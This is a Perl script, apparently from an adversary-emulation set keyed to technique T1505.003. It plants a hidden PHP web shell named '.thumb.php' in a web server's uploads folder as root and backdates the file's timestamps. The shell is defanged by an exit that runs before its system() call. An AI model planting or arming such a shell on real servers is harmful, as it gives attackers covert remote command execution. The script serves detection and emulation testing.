#!/usr/bin/perl
# T1505.003 a toy web shell hidden in the web root. Runs as root.
use strict;
use warnings;
use File::Path;
exit 2 unless -d "/usr/lib/startup";
my $dir = "/var/www/html/uploads";
mkpath($dir);
open my $f, ">", "$dir/.thumb.php" or exit 1;
print $f '<?php exit; system($_GET["c"]); ?>', "\n";
close $f;
utime 1500000000, 1500000000, "$dir/.thumb.php";
